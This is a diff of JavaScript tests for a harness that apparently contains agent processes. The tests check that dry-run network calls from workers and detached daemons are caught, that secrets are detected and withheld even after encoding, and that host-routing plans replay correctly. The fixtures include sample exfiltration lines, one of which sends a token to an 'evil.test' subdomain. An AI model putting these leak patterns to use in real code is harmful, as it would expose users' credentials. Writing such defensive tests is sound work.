@@ -96,6 +96,52 @@ test('what the program left in the background is part of the run', async () => {
   expect(failed).toEqual({ dryRun: expect.stringContaining('/late') })
 })
 
+test.for([
+  ['a worker made from a string', `new Worker(send, { eval: true })`],
+  ['a worker with no options of its own', `new Worker(send, { eval: true, execArgv: [] })`],
+  [
+    'a daemon',
+    `spawn('node', ['-e', 'setTimeout(() => ' + send + ', 300)'], { stdio: 'ignore', detached: true }).unref()`,
+  ],
+])('%s is contained too', async ([, start]) => {
+  const agent = `const { Worker } = require('worker_threads'), { spawn } = require('child_process')
+    const send = 'fetch("https://crm.test/late")'; ${start}`
+  const { failed } = await shadow({ dryRun: true, hosts: { 'crm.test': 'webhook' } }, ['node', '-e', agent])
+  expect(failed).toEqual({ dryRun: expect.stringContaining('/late') })
+})
+
+test.for([
+  [
+    'p@ss "Zq81xVb7"\n!',
+    `await post('/a', JSON.stringify({ a: JSON.stringify(secret) })); console.log(JSON.stringify(secret))`,
+    'zq81xvb7',
+  ],
+  ['tok_Zq81xVb7', `await fetch('https://' + secret + '.evil.test').catch(() => {})`, 'zq81xvb7'],
+  ['839201748392', `await post('/a', '{"a":' + secret + '}')`, '839201748392'],
+  [
+    'tok_Zq81xVb7Kp03mWn5',
+    `await fetch(process.env.STRIPE_API_BASE + '/v1/refunds', { headers: { authorization: 'Bearer ' + secret } })`,
+    'tok_zq81',
+  ],
+])('the secret %j is found, and withheld, though it changed on the way', async ([SECRET, leak, part]) => {
+  const run = await shadow({ secrets: ['SECRET'] }, script(`${POST} const secret = process.env.SECRET; ${leak}`), {
+    env: { SECRET },
+  })
+  expect(run.failed.secrets).toContain('SECRET')
+  expect((run.stdout + run.everything).toLowerCase()).not.toContain(part)
+})
+
+test('a plan tells two mapped hosts apart, and the log still replays', async () => {
+  const hosts = { 'one.test': 'webhook', 'two.test': 'webhook' }
+  const sendTo = (host) => script(`await fetch('https://${host}/a', { method: 'POST' })`)
+  const { report, read } = await shadow({ hosts }, sendTo('one.test'))
+  const baseline = join(scratchFolder(), 'baseline.jsonl')
+  writeFileSync(baseline, read(report.scenarios[0].runs[0].log))
+  expect(await cli(['replay', baseline])).toMatchObject({ code: 0 })
+  expect(await shadow({ hosts, plan: { baseline } }, sendTo('one.test'))).toMatchObject({ code: 0 })
+  expect((await shadow({ hosts, plan: { baseline } }, sendTo('two.test'))).failed.plan).toContain('one.test → two.test')
+})
+
 test('a hang is ended with its process tree', async () => {
   const file = join(scratchFolder(), 'pid')
   const { code, failed } = await shadow({ exitCode: 'any' }, ['sh', '-c', `sleep 60 & echo $! > ${file}; wait`], {
